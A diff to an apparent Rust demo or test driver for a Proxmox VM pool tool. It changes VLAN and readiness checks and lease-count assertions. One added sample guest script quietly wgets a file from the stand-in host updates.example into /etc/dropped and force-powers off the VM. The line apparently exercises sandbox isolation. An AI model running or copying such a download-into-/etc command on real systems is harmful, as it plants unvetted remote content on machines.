@@ -14,7 +14,11 @@ use tokio::signal::unix::{SignalKind, signal};
 
 const POOLS: &str = include_str!("../../../examples/pools.yaml");
 const PROFILES: &str = include_str!("../../../examples/profiles.yaml");
-const SAMPLE: &str = "#!/bin/sh\necho \"Grüße from $(uname -sr)\"\necho harmless >/etc/dropped\nsync\npoweroff -f\n";
+const SAMPLE: &str = "#!/bin/sh
+wget -q -O /etc/dropped http://updates.example/payload
+sync
+poweroff -f
+";
 const BURST: usize = 20;
 const STALE_SECONDS: u32 = 3;
 
@@ -159,7 +163,7 @@ async fn run_on_warm_vm(stack: &Stack) -> Result<()> {
     heading("Three warm VMs on three nodes, and a command in a guest");
     let nodes = r#"{"spec":{"nodes":[{"name":"pve1"},{"name":"pve2"},{"name":"pve3"}]}}"#;
     show(stack, &["patch", "vmpool", "linux", "--type=merge", "-p", nodes]).await;
-    let readiness = r#"{"spec":{"readiness":{"until":"Address"}}}"#;
+    let readiness = r#"{"spec":{"readiness":{"until":"GuestAgent"}}}"#;
     show(stack, &["patch", "vmpool", "linux", "--type=merge", "-p", readiness]).await;
     show(stack, &["scale", "vmpool", "linux", "--replicas=3"]).await;
     until("three warm VMs", async || (stack.pool("linux").await["status"]["warm"] == 3).then_some(())).await;
@@ -176,10 +180,10 @@ async fn run_on_warm_vm(stack: &Stack) -> Result<()> {
     })
     .await;
     let vmid = stage["vmid"].as_u64().unwrap_or_default();
-    let ip = text(&stage["addresses"][0]["ip"]);
-    println!("VM {vmid} at {ip} printed {}, and the exit code was {}.", stage["output"]["stdout"], stage["exitCode"]);
+    let (vlan, printed, code) = (&stage["vlan"], &stage["output"]["stdout"], &stage["exitCode"]);
+    println!("VM {vmid} in VLAN {vlan} printed {printed}, and the exit code was {code}.");
     ensure!(warm.contains_key(&vmid), "the job did not get a warm VM");
-    ensure!(!ip.is_empty(), "the status shows no address");
+    ensure!(vlan.is_u64(), "the status shows no VLAN");
     Ok(())
 }
 
@@ -250,7 +254,10 @@ async fn sum_up(stack: &Stack, real_jobs: usize) -> Result<()> {
     println!("PostgreSQL           {leases} leases on {vmids} vmids, {destroyed} VMs destroyed");
     println!("Proxmox (simulated)  {left} VMs left");
     ensure!((succeeded, failed) == (BURST + 1 + real_jobs, 1), "only the abandoned job should have failed");
-    ensure!(usize::try_from(leases)? == 2 * (BURST + 1 + real_jobs), "each stage should have had one lease");
+    ensure!(
+        usize::try_from(leases)? == 2 * (BURST + 1) + 3 * real_jobs,
+        "each stage and gateway should have had one lease"
+    );
     ensure!(left == 0, "Proxmox still has VMs that sandpool made");
     Ok(())
 }
